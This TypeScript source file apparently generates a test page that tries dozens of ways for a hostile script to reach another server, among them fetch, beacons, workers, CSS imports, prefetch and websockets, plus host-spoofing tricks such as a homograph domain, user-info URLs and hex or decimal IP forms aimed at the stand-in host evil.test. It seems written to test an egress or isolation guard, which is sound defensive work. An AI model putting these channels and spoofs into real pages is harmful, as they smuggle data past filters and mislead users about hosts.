// biome-ignore-all lint/suspicious/noTemplateCurlyInString: these strings are source code for a page
// Each way that a hostile page may try to reach another server. `to` is that way's own URL there.

const element = (tag: string, properties: string): string => `add("${tag}", { ${properties} })`;
const worker = (code: string): string => `"/worker.js?" + encodeURIComponent(${code})`;
const FETCH = '`fetch("${to}", { mode: "no-cors" })`';
const style = (rule: string): string => element("style", `textContent: \`${rule}\``);
const respelled = (host: string): string => `fetch(to.replace("evil.test", "${host}"), { mode: "no-cors" })`;

export const WAYS: Record<string, string> = {
  fetch: 'fetch(to, { mode: "no-cors" })',
  keepalive: 'fetch(to, { mode: "no-cors", method: "POST", keepalive: true })',
  xhr: 'const x = new XMLHttpRequest(); x.open("GET", to); x.send()',
  beacon: 'navigator.sendBeacon(to, "x")',
  ping: `${element("a", 'href: "/empty", ping: to, target: frame().name')}.click()`,
  image: "new Image().src = to",
  srcset: element("img", "srcset: to"),
  script: element("script", "src: to"),
  module: "import(to)",
  stylesheet: element("link", 'rel: "stylesheet", href: to'),
  "css-import": style("@import url(${to});"),
  "css-image": style("body { background: url(${to}) }"),
  font: 'new FontFace("f", `url(${to})`).load()',
  audio: `${element("audio", 'src: to, preload: "auto"')}.load()`,
  poster: element("video", "poster: to"),
  object: element("object", "data: to"),
  frame: element("iframe", "src: to"),
  srcdoc: element("iframe", "srcdoc: `<img src=${to}>`"),
  "data-frame": element("iframe", 'src: `data:text/html,<img src="${to}">`, sandbox: ""'),
  form: `${element("form", 'action: to, method: "post", target: frame().name')}.submit()`,
  redirects: 'new Image().src = "/hop?" + encodeURIComponent("/hop?" + encodeURIComponent(to))',
  "meta-refresh": element("iframe", 'src: "/refresh?" + encodeURIComponent(to)'),
  popup: "open(to)",
  "popup-no-opener": 'open(to, "_blank", "noopener")',
  download: element(
    "iframe",
    'srcdoc: `<a id=a download href="/hop?${encodeURIComponent(to)}"></a><img src=/x onerror="a.click()">`',
  ),
  websocket: 'new WebSocket(to.replace("http", "ws"))',
  eventsource: "const s = new EventSource(to); s.onerror = () => s.close()",
  worker: `keep.push(new Worker(${worker(FETCH)}))`,
  "blob-worker": `keep.push(new Worker(URL.createObjectURL(new Blob([${FETCH}]))))`,
  "shared-worker": `keep.push(new SharedWorker(${worker(FETCH)}))`,
  "service-worker": `navigator.serviceWorker.register(${worker(FETCH)})`,
  // Firefox drops a prefetch whenever any frame or popup starts to load, so the page keeps asking.
  prefetch: `setInterval(() => ${element("link", 'rel: "prefetch", href: to + "?" + Math.random()')}, 500)`,
  preload: element("link", 'rel: "preload", as: "image", href: to'),
  "link-header": element("iframe", 'src: "/linked?" + encodeURIComponent(to)'),
  "csp-report": element("iframe", 'src: "/reporting?" + encodeURIComponent(to)'),
  "look-alike": respelled("mybank.test"),
  "site-as-prefix": respelled("bank.test.evil.test"),
  "trailing-dot": respelled("evil.test."),
  idn: respelled("bаnk.test"),
  "user-info": 'open(to.replace("evil.test", "bank.test@evil.test"))',
  ip: respelled("127.0.0.1"),
  "ip-decimal": respelled("2130706433"),
  "ip-hex": respelled("0x7f.1"),
  localhost: respelled("localhost"),
  restricted: respelled("restricted.test"),
};

export function hostilePage(base: string, ways: string[], more = ""): string {
  const attempts = ways.map((way) => `attempt("${base}/${way}", async (to) => { ${WAYS[way]} });`);
  return `<script>
    const keep = [], add = (tag, properties) => document.body.appendChild(Object.assign(document.createElement(tag), properties));
    const frame = () => add("iframe", { name: "f" + Math.random() });
    const attempt = (to, way) => addEventListener("load", () => setTimeout(() => way(to).catch(() => {}), /popup|user-info/.test(to) ? 1500 : 0));
    ${attempts.join("\n")} ${more}</script>`;
}
